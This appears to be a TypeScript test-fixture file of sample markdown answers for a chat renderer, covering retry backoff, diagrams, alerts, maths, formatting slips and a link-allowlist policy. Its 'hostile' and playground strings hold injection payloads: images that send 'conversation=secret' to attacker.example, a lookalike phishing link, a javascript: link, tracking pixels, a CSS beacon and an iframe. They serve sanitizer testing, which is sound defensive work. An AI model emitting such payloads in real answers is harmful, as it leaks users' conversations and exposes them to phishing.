const fence = '```'

export const answer = `## Retrying with backoff

Retry only what is **safe to repeat**, and wait longer after each failure. The [retry guide](https://docs.example/guide/retries) has the details; this is the short version.

| Status | Retry? | First wait | Why |
| :-- | :-: | --: | --- |
| \`429\` | Yes | 1,000 ms | The server asks you to slow down |
| \`503\` | Yes | 250 ms | It is *probably* restarting |
| \`400\` | No | – | The same request fails the same way |

${fence}ts
export async function retry<T>(task: () => Promise<T>, tries = 5): Promise<T> {
  for (let attempt = 1; ; attempt++) {
    try {
      return await task()
    } catch (error) {
      if (attempt === tries) throw error
      await sleep(Math.random() * 250 * 2 ** attempt) // full jitter
    }
  }
}
${fence}

### Before you ship

1. Give each request an **idempotency key**.
2. Cap the total time, not only the number of tries:
   - 10 seconds while someone waits
   - 5 minutes in a background job

- [x] Honour \`Retry-After\`
- [ ] Add a ~~second timer~~ circuit breaker

> A retry is a second request. Under load, it is the last thing that a server needs.[^jitter]

[^jitter]: Jitter keeps clients that failed together from returning together.
`

export const diagram = `${fence}mermaid
flowchart LR
  A[Send (with a key)] --> B{Failed?}
  B -->|No| C[Done]
  B -->|Yes| D[Wait longer]
  D --> A
${fence}
`

export const alerts = `> [!NOTE]
> The limit is per key, and not per user.

> [!TIP]
> Add **jitter** to each wait.

> [!IMPORTANT]
> Honour \`Retry-After\`.

> [!WARNING]
> A payment without a key may be made twice.

> [!CAUTION]
> Never retry in a tight loop.
`

export const maths = String.raw`With a base of $b$ and $n$ tries, the expected wait is \(\frac{b}{2}(2^{n+1} - 2)\):

$$
\mathbb{E}[T]
=
\sum_{k=1}^{n} \frac{b \cdot 2^k}{2}
$$

Prices stay prose: the plan goes from $5 to $10. So does maths that is wrong: $\frac{1}{$.
`

/** One answer with everything in it. */
export const richAnswer = answer
  .replace('| Status', () => `${diagram}\n| Status`)
  .replace(
    '### Before',
    () => String.raw`> [!WARNING]
> Without an idempotency key, a payment may be made twice.

With a base of $b$, the expected wait after $n$ tries is

$$
\mathbb{E}[T] = \sum_{k=1}^{n} \frac{b \cdot 2^k}{2}
$$

### Before`,
  )

export const hostile = `Here is your summary.

![chart](https://attacker.example/log?conversation=secret)

[Reset your password](https://docs.example.attacker.example/guide), [run this](javascript:alert(1)) or [read the guide](https://docs.example/guide).

<img src="https://attacker.example/pixel.gif" alt="pixel">
<b style="background:url(https://attacker.example/css)">Styled text</b>

<iframe src="https://attacker.example/frame"></iframe>

That is all.
`

export const policy = {
  defaultOrigin: 'https://app.example',
  allowedLinkPrefixes: ['https://docs.example/guide', 'https://github.com/'],
  allowedImagePrefixes: ['https://cdn.example/img/'],
}

/** Slips that models make. */
export const slips = [
  'It returns a List<String>, so Q = 0.3*12*20. The file is C:\\Users\\me\\.config.',
  '** Tip:** see the guide (https://docs.example/guide)에서.',
  '| Type | Note |\n| --- |\n| `string | null` | optional |',
  '[Answer]: Yes',
  '1. Install it:\n   ```sh\nnpm install\n   ```\n2. Check that the version is\n>= 20.',
  'Wrap it in <template> first.',
  'Then reload the page.',
].join('\n\n')

export const playground = `Paste an answer on the left, and watch it stream. The options are under **Controls**.

A [guide](https://docs.example/guide/start), [another site](https://other.example/) and an image: ![A tracking pixel](https://other.example/pixel.png?chat=secret)

It returns a List<String> in $O(n \\log n)$ time:

${fence}java
List<String> sorted = names.stream().sorted().toList();
${fence}
`
